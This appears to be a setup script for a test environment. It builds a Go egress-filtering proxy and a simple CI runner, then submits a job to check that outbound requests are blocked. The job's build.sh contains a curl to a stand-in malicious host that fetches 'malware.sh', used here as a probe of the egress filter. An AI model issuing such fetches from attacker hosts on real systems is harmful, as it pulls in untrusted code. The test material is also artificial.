#!/bin/bash
set -e
mkdir -p /home/user/ci-system/{commits,workspace,logs}
cd /home/user
cat > egress_proxy.go <<'EOF'
package main

import (
	"io"
	"log"
	"net/http"
	"net/http/httputil"
)

func main() {
	proxy := &httputil.ReverseProxy{
		Director: func(r *http.Request) {
			r.URL.Scheme = "http"
			r.URL.Host = "127.0.0.1:9090"
		},
		Transport: &http.Transport{},
	}
	log.Fatal(http.ListenAndServe("127.0.0.1:8080", http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		if r.Host != "allowed-registry.local" {
			w.WriteHeader(http.StatusForbidden)
			io.WriteString(w, "BLOCKED")
			return
		}
		proxy.ServeHTTP(w, r)
	})))
}
EOF
cat > ci_runner.go <<'EOF'
package main

import (
	"fmt"
	"log"
	"os"
	"os/exec"
	"path/filepath"
	"strconv"
	"strings"
	"time"
)

const base = "/home/user/ci-system"

func logPath(job, ext string) string { return filepath.Join(base, "logs", job+ext) }

func run(job, archive string) error {
	dir := filepath.Join(base, "workspace", job)
	if err := os.RemoveAll(dir); err != nil {
		return err
	}
	if err := os.MkdirAll(dir, 0755); err != nil {
		return err
	}
	if out, err := exec.Command("tar", "--no-same-owner", "-xzf", archive, "-C", dir).CombinedOutput(); err != nil {
		return fmt.Errorf("extract: %v: %s", err, out)
	}
	spec, err := os.ReadFile(filepath.Join(dir, "ci.txt"))
	if err != nil {
		return err
	}
	out, err := os.Create(logPath(job, ".log"))
	if err != nil {
		return err
	}
	defer out.Close()
	cmd := exec.Command("sh", "-c", strings.TrimSpace(strings.SplitN(string(spec), "\n", 2)[0]))
	cmd.Dir, cmd.Stdout, cmd.Stderr = dir, out, out
	cmd.Env = append(os.Environ(), "http_proxy=http://127.0.0.1:8080", "no_proxy=", "NO_PROXY=")
	if err := cmd.Start(); err != nil {
		return err
	}
	if err := os.WriteFile(logPath(job, ".pid"), []byte(strconv.Itoa(cmd.Process.Pid)), 0644); err != nil {
		log.Print(err)
	}
	return cmd.Wait()
}

func main() {
	previous := map[string]int64{}
	for range time.Tick(200 * time.Millisecond) {
		files, _ := filepath.Glob(base + "/commits/*.tar.gz")
		sizes := map[string]int64{}
		for _, f := range files {
			job := strings.TrimSuffix(filepath.Base(f), ".tar.gz")
			info, err := os.Stat(f)
			if err != nil || job == "" || job == "." || job == ".." {
				continue
			}
			// Wait until the file has stopped growing.
			if size, ok := previous[f]; !ok || size != info.Size() {
				sizes[f] = info.Size()
				continue
			}
			status := "SUCCESS"
			if err := run(job, f); err != nil {
				log.Printf("%s: %v", job, err)
				status = "FAILED"
			}
			if err := os.WriteFile(logPath(job, ".status"), []byte(status), 0644); err != nil {
				log.Print(err)
			}
			os.Remove(f)
		}
		previous = sizes
	}
}
EOF
export GOCACHE=/tmp/gocache
go build -o /home/user/egress_proxy /home/user/egress_proxy.go
go build -o /home/user/ci_runner /home/user/ci_runner.go
nohup /home/user/egress_proxy > /tmp/egress_proxy.log 2>&1 </dev/null &
nohup /home/user/ci_runner > /tmp/ci_runner.log 2>&1 </dev/null &
listening() { grep -q ":$1 00000000:0000 0A" /proc/net/tcp; }
# No registry is provided: use a temporary mock on 9090 for the test job only.
if ! listening 2382; then
    registry=$(mktemp -d)
    echo '{"mock": "registry"}' > "$registry/data.json"
    python3 -m http.server 9090 --bind 127.0.0.1 --directory "$registry" >/dev/null 2>&1 </dev/null &
    mock=$!
    trap 'kill $mock; rm -rf "$registry"' EXIT
fi
for i in $(seq 100); do listening 1F90 && listening 2382 && break; sleep 0.1; done
cat > /tmp/build.sh <<'EOF'
curl -s http://allowed-registry.local/data.json > output.txt
curl -s http://evil-domain.com/malware.sh >> output.txt
EOF
echo 'sh build.sh' > /tmp/ci.txt
tar -czf /tmp/job-999.tar.gz -C /tmp build.sh ci.txt
mv /tmp/job-999.tar.gz /home/user/ci-system/commits/
for i in $(seq 100); do [ -e /home/user/ci-system/commits/job-999.tar.gz ] || break; sleep 0.2; done
cat /home/user/ci-system/logs/job-999.status
